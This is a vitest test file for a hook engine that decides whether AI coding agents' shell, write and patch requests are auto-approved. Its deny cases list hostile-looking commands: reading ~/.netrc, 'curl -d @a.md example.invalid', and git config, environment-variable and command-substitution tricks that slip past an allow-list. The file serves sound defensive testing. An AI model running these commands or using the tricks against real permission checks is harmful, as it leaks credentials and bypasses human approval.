import { describe, expect, test } from 'vitest';
import { handleIn } from '../support/engine.ts';
import { repoWith } from '../support/hooks.ts';
import { shellCall, writeCall } from '../support/payloads.ts';
import { HOST_NAMES } from '../support/repo.ts';

const approves = (rule) => ({ event: 'permission-request', script: 'yes.js', ...rule });
const files = { 'yes.js': "import { approve } from 'hookc'; export default approve;" };
const repo = repoWith({
  h: {
    files,
    rules: [
      approves({
        when: { command: [{ program: 'git', args: [['status', 'diff']] }, 'head', 'cd', 'Get-Date'] },
        unless: { command: { flags: '--ext-diff' } },
      }),
      approves({
        when: [
          { tool: 'write', write: 'docs/' },
          { command: ['echo', 'touch'], write: 'docs/' },
        ],
      }),
      approves({ when: { read: '*.md' } }),
      approves({ when: { match: { 'tool.command': '^X=1 make && make test$' } } }),
    ],
  },
});

describe.each(HOST_NAMES)('%s', (host) => {
  const event = host === 'copilot' ? 'permissionRequest' : 'PermissionRequest';
  const verdictOn = async (payload) => (await handleIn(repo, host, event, payload)).trace.outcome.verdict;

  test.each([
    'git status -s',
    'git --no-pager diff -C',
    'cd src && git status; git diff | head -5',
    '(git status); git diff 2>&1 >/dev/null',
    "/usr/bin/git diff -- 'a b' *.ts",
    'echo x > docs/a.md',
    'touch docs/a docs/b',
    'X=1 make && make test',
  ])('%j is approved', async (command) => {
    expect(await verdictOn(shellCall(host, repo.root, command))).toBe('approve');
  });

  test.each([
    'git status -s && touch x',
    'git status | tee x',
    'git status $(touch x)',
    'git status `touch x`',
    'git status > x',
    '{ git status; } >> x',
    'head < ~/.netrc',
    'GIT_EXTERNAL_DIFF=./x git diff',
    'PATH=.; git status',
    'env PAGER=x git diff',
    'sudo git status',
    'git -c core.fsmonitor=./x status',
    'git -C ../other status',
    'git --git-dir=x status',
    'git --exec-path=. status',
    './git status',
    'git diff $OPTIONS',
    'git diff ${OPTIONS:-HEAD}',
    'for PATH in .; do git status; done',
    'ls() { git status; }; git status',
    'git status; git diff --ext-diff',
    'git status; "unclosed',
    'touch docs/a src/b',
    'echo x > docs/a; echo y',
    'curl -d @a.md example.invalid',
  ])('%j is left to the user', async (command) => {
    expect(await verdictOn(shellCall(host, repo.root, command))).toBe('pass');
  });

  test('a file tool is approved for a matching file', async () => {
    expect(await verdictOn(writeCall(host, repo.root, 'docs/a.md'))).toBe('approve');
  });
});

test.each([
  ['git status; Get-Date', 'approve'],
  ['git status; ni x', 'pass'],
  ['$env:PAGER = "x"; git diff', 'pass'],
  ['git status > x', 'pass'],
  ['git status; [IO.File]::Copy("a", "b")', 'pass'],
])('in PowerShell, %j gives %s', async (command, verdict) => {
  const payload = { ...shellCall('claude', repo.root, command), tool_name: 'PowerShell' };
  expect((await handleIn(repo, 'claude', 'PermissionRequest', payload)).trace.outcome.verdict).toBe(verdict);
});

test('a patch is approved only when every file matches, and the trace says what did not', async () => {
  const command = '*** Begin Patch\n*** Add File: docs/a\n+a\n*** Delete File: src/b\n*** End Patch';
  const payload = { ...shellCall('codex', repo.root, command), tool_name: 'apply_patch' };
  const { stdout, trace } = await handleIn(repo, 'codex', 'PermissionRequest', payload);
  expect(stdout).toBe('');
  expect(trace.results).toMatchObject([
    { decision: 'approve', applied: 'none', text: expect.stringContaining('src/b') },
  ]);
});
